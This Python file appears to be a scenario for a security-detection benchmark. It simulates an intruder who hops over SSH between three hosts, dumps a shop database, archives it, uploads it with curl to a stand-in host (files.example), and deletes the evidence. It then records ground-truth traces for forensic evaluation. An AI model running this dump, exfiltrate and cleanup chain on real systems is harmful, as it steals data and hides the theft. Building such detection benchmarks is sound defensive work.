"""An intruder hops by SSH over two hosts to a third, dumps its database, and archives, uploads and deletes the dump."""

from random import Random

from bench.stories.guest.daemons import start_cron
from bench.stories.guest.logins import (
    ANY_HOST_CHORES,
    CHORE_FILES,
    SHOP_CHORES,
    SSHD,
    Login,
    Shell,
    add_colleagues,
    start_sshd,
)
from bench.stories.guest.machine import HOSTS, put
from bench.stories.guest.stage import Stage
from bench.stories.guest.web import ORDERS, Site
from bench.stories.truth import Role, Step, Trace, Truth, chain, connection, file, process

ROUTE = ("jump1", "app1", "db1")
DATABASE, DUMP, ARCHIVE = "/var/tmp/shop.db", "/tmp/shop.sql", "/tmp/.cache.tgz"


def play(stage: Stage) -> Truth:
    site = Site(stage, "db1")
    for host in ROUTE:
        start_sshd(stage, host)
    put(DATABASE, "", owner="backup")
    start_cron(stage, "db1", f"sqlite3 {DATABASE} '.import --csv {ORDERS} orders'")
    site.start()
    add_colleagues(stage, "deploy@jump1", (*ANY_HOST_CHORES, "ssh app@app1 uptime", "load=$(ssh app@app1 uptime)"))
    _add_administrator(stage)
    drop = stage.world.name("files", stage.address())

    with stage.recording("site"):
        site.await_visits(150, 250)
        site.calm_down()
        with Login(stage.address(), "deploy@jump1") as intruder:
            intruder.do_chores(stage.random, ANY_HOST_CHORES, 2)
            on_app = intruder.type("ssh app@app1")
            intruder.do_chores(stage.random, ANY_HOST_CHORES, 2)
            on_db = intruder.type("ssh dba@db1")
            intruder.do_chores(stage.random, SHOP_CHORES, 3)
            intruder.type(f"sqlite3 -cmd '.timeout 9000' {DATABASE} .dump >{DUMP}")
            intruder.type(f"tar -czf {ARCHIVE} {DUMP}")
            intruder.type(f"curl -s -T {ARCHIVE} http://files.example/")
            intruder.type(f"rm {DUMP} {ARCHIVE}")
            intruder.type("exit")
            intruder.type("exit")
        stage.world.await_requests(drop)

    roles = {
        "login": intruder.shell.connection,
        "jump1 shell": intruder.shell.process,
        **_hop_roles("app1", on_app, "deploy"),
        **_hop_roles("db1", on_db, "app"),
        "database": file(DATABASE),
        "sqlite": process("sqlite3", "* .dump"),
        "dump": file(DUMP),
        "tar": process("tar"),
        "archive": file(ARCHIVE),
        "curl": process("curl"),
        "drop": connection(drop),
        "rm": process("rm"),
    }
    theft = [
        Step("login", "jump1 shell", SSHD),
        *_hop_steps("jump1", "app1"),
        *_hop_steps("app1", "db1"),
        *chain("db1 shell", "sqlite", "dump", "tar"),
        Step("tar", "archive", ("dash", "gzip")),
        *chain("archive", "curl", "drop"),
        Step("db1 shell", "tar"),
        Step("db1 shell", "curl"),
    ]
    inputs = [Step("database", "sqlite"), Step("key for app1", "ssh to app1"), Step("key for db1", "ssh to db1")]
    clean_up = [*chain("db1 shell", "rm", "archive"), Step("rm", "dump")]
    return Truth(
        roles,
        [
            Trace("backward", f"ip:{drop}", [*theft, *inputs], entry=("login",), fallback="curl"),
            Trace("forward", f"ip:{intruder.shell.client_ip}", [*theft, *clean_up], cleans_up=True),
        ],
        by_products=(*CHORE_FILES, DUMP, ARCHIVE, "/home/*/.ssh/known_hosts"),
        clock_errors={host: round(stage.random.uniform(-2, 2), 3) for host in ROUTE},
    )


def _add_administrator(stage: Stage) -> None:
    """Someone who has business on the same accounts of the second and third hosts."""
    address = stage.address()

    def look_after_database(random: Random) -> None:
        with Login(address, "app@app1") as login:
            login.do_chores(random, ANY_HOST_CHORES, 2)
            login.type("ssh dba@db1")
            login.do_chores(random, SHOP_CHORES, random.randint(2, 6))
            login.type("exit")

    stage.routine(look_after_database)


def _hop_roles(host: str, shell: Shell, key_owner: str) -> dict[str, Role]:
    return {
        f"key for {host}": file(f"/home/{key_owner}/.ssh/id_ed25519"),
        f"ssh to {host}": process("ssh", f"ssh *@{host}"),
        f"out to {host}": connection(HOSTS[host], 22, shell.client_port),
        f"in to {host}": shell.connection,
        f"{host} shell": shell.process,
    }


def _hop_steps(origin: str, host: str) -> list[Step]:
    return [
        *chain(f"{origin} shell", f"ssh to {host}", f"out to {host}", f"in to {host}"),
        Step(f"in to {host}", f"{host} shell", SSHD),
    ]
